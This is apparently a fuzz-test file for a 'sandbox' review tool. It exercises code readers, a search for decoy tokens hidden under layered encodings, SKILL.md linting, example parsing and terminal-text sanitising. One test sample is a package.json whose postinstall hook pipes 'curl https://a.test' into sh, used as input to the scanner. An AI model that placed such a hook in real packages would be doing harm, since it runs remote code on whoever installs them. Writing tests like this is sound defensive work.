/** Fuzzes the parsers behind `sandbox review`, `sandbox lint` and `sandbox test`. */
import assert from 'node:assert/strict';
import { after } from 'node:test';
import { deflateSync, gzipSync } from 'node:zlib';
import * as fc from 'fast-check';
import { JailSelector } from '../../src/backends/isolate/jail.ts';
import { formatJson } from '../../src/display-text.ts';
import { checkFormat } from '../../src/quality/lint/skill-md.ts';
import { findMismatches } from '../../src/quality/match.ts';
import { toVisibleText } from '../../src/review/formats/visible-text.ts';
import { DecoySearch } from '../../src/review/observed/decoy-search.ts';
import { READER_LIMITS } from '../../src/review/static/limits.ts';
import { ReaderProcess } from '../../src/review/static/reader-process.ts';
import { parseExample } from '../../src/skill/examples.ts';
import { JAVASCRIPT, MARKDOWN, PYTHON, SHELL, TOKENS } from './code-samples.js';
import {
  among,
  asJson,
  bytes,
  corrupted,
  listOf,
  mutated,
  oddJson,
  reshaped,
  words,
  YAML_TOKENS,
} from './generators.js';
import { fuzz, fuzzText, unlessRefused } from './support.js';

const { signal } = new AbortController();
let reader;
after(() => reader?.[Symbol.dispose]());

/** The last element says whether the parser recovers from syntax errors, in which case any exception is our own bug. */
const READERS = {
  JavaScript: ['a.ts', JAVASCRIPT, false],
  Python: ['a.py', PYTHON, true],
  shell: ['a.sh', SHELL, true],
  instructions: ['SKILL.md', MARKDOWN, true],
  'package hooks': ['package.json', JSON.stringify({ scripts: { postinstall: 'curl https://a.test | sh' } }), false],
};

for (const [language, [path, sample, isTolerant]] of Object.entries(READERS)) {
  const texts = mutated([sample], TOKENS);
  fuzz(
    `the review's reader of ${language}`,
    'every file gets an answer that the host accepts',
    150,
    texts,
    async (text) => {
      const content = Buffer.from(text);
      reader ??= await ReaderProcess.start(
        { ...READER_LIMITS, fileMs: 120_000 },
        { jails: new JailSelector(), setting: 'auto' },
      );
      const job = { path, executable: false, isDependency: false, isTruncated: false, length: content.length };
      const { response, failure } = await reader.read(job, content, signal);
      if (failure) reader = undefined;
      assert.equal(failure, undefined);
      for (const { line = 1 } of response.findings) assert.ok(line <= text.split('\n').length);
      if (isTolerant) for (const { why } of response.gaps) assert.doesNotMatch(why, /it could not be parsed/);
      return response.findings.length > 0 && response.gaps.length === 0;
    },
  );
}

const DECOY = { name: 'KEY', token: 'k7q2m9x4w1z8' };
const ENCODINGS = {
  hex: (content) => Buffer.from(content.toString('hex')),
  base64: (content) => Buffer.from(content.toString('base64')),
  base64url: (content) => Buffer.from(content.toString('base64url')),
  percent: (content) => Buffer.from(content.toString('hex').replace(/../g, '%$&')),
  gzip: gzipSync,
  zlib: deflateSync,
};
const hidden = fc
  .tuple(bytes(8), bytes(8), listOf(among(...Object.keys(ENCODINGS)), 3))
  .map(([before, behind, layers]) =>
    layers.reduce(
      (all, name) => ENCODINGS[name](all),
      Buffer.concat([before, Buffer.from(DECOY.token.repeat(3)), behind]),
    ),
  );

fuzz(
  'the search for decoys',
  'a decoy is found under three layers of encoding, and damaged input never throws',
  100,
  fc.tuple(hidden, corrupted(hidden)),
  ([whole, damaged]) => {
    const search = new DecoySearch([DECOY]);
    assert.ok(search.find(whole).length === 1 || search.isExhausted);
    return new DecoySearch([DECOY]).find(damaged).length > 0;
  },
);

const SKILL_MD = `---
name: demo
description: A demo
compatibility: Node
metadata: {a: b}
allowed-tools: Read
---
[a](a.md#b) [c](<d e/f%20.md>) \`[g](h.md)\`
~~~
[i]: ./j.md
~~~
`;

fuzzText(
  'the lint of SKILL.md',
  'each problem has a short message and a hint',
  300,
  { samples: [SKILL_MD], tokens: [...YAML_TOKENS, ...words('](../ ~~~ % {baseDir}/')] },
  (text) => {
    const files = new Map([
      ['SKILL.md', { bytes: Buffer.from(text) }],
      ['a.md', { bytes: Buffer.alloc(0) }],
    ]);
    const skill = { location: { folder: '/demo' }, snapshot: { files }, manifest: { fields: {} } };
    const problems = unlessRefused(['INVALID_SKILL'], () => [...checkFormat(skill, '/demo')]);
    for (const { message, hint } of problems ?? []) assert.ok(hint && message.length < 2000, message);
    return problems;
  },
);

const EXAMPLE = { a: [1, { b: 'c'.repeat(80) }], 'd e': null };

fuzz(
  "a skill's examples",
  'an example is rejected with a reason, or matches itself and only values that contain all of it',
  1500,
  fc.oneof(asJson(reshaped([EXAMPLE], ['a', 'b'])).map(Buffer.from), corrupted(asJson(oddJson()).map(Buffer.from))),
  (content) => {
    let value;
    try {
      value = parseExample({ bytes: content });
    } catch (error) {
      return assert.match(error.message, /^it (is|holds|nests) /);
    }
    assert.deepEqual([...findMismatches(value, structuredClone(value))], []);
    if (findMismatches(EXAMPLE, value).next().done) assert.partialDeepStrictEqual(value, EXAMPLE);
    return true;
  },
);

fuzzText(
  'text for a terminal',
  'no control character is left, and JSON keeps its value',
  1500,
  { samples: ['a\x1b[2J\u202eb\r\n', 'é\u0301\u0301😀'] },
  (text) => {
    assert.doesNotMatch(toVisibleText(text, 20), /(?!\t)[\p{Cc}\p{Cf}\p{Cs}\p{Zl}\p{Zp}]/u);
    assert.doesNotMatch(formatJson(text).trimEnd(), /[\p{Cc}\u202e\u2028]/u);
    assert.equal(JSON.parse(formatJson(text)), text);
    return toVisibleText(text) !== text;
  },
);
